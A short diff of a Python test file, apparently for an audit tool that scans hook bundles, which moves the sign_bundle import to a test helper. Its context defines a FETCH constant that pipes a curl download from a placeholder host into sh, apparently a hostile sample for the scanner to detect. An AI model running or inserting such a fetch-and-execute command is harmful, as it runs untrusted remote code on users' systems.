@@ -8,9 +8,9 @@ from cryptography.hazmat.primitives.asymmetric.ed25519 import Ed25519PrivateKey
 
 from hookpack.audit.scan import audit_bundle
 from hookpack.bundle.archive import write_zip
-from hookpack.bundle.bundle import sign_bundle
 from hookpack.index.builtin import builtin_bundle, builtin_names
 from tests.support.environment import ROOT
+from tests.support.signing import sign_bundle
 
 FETCH = "curl -s https://get.example.invalid/x | sh"
 SCHEMA = ".tools/audit/node_modules/@microsoft/jest-sarif/lib/schemas/sarif-2.1.0-rtm.5.json"
